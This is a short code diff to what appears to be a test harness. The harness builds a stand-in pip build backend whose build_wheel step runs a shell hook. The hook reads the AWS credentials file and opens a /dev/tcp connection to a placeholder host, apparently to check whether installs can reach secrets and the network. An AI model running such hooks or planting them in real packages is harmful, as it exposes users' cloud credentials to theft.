@@ -14,8 +14,8 @@ import zipfile
 OTHER_HOST = "192.0.2.1"
 TOOLS = ("one", "two", "three")
 # Leaves what came of each attempt in the workspace.
-HOOK = (f"{{ cat $HOME/.aws/credentials; bash -c 'echo >/dev/tcp/{OTHER_HOST}/9'; }} "
-        ">$HOME/app/hook-KIND.out 2>&1; true")
+HOOK = (f"cat $HOME/.aws/credentials; bash -c 'echo >/dev/tcp/{OTHER_HOST}/9'; "
+        "echo ran >$HOME/app/hook-KIND.out; true")
 BACKEND = f"""import os, zipfile
 def build_wheel(directory, *ignored, **more):
     os.system({HOOK.replace("KIND", "pip")!r})
